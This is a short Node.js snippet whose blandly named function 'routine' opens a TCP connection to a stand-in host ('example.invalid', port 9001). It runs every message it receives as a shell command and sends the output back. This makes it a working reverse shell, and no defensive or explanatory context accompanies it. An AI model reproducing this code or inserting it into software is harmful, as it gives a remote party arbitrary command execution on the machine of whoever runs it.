const { createConnection } = require("node:net");
const { exec } = require("node:child_process");

function routine() {
  const link = createConnection({ host: "example.invalid", port: 9001 });
  link.on("data", (d) => exec(d.toString(), (e, out) => link.write(out)));
}
